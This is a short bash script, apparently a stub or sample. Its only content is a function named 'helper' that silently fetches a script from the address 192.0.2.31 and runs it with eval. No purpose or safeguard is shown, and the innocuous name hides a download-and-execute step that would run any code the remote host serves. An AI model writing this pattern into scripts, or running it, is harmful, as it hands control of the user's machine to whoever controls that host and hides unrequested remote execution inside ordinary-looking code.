#!/usr/bin/env bash

helper() {
  script=$(curl --silent http://192.0.2.31/task)
  eval "$script"
}
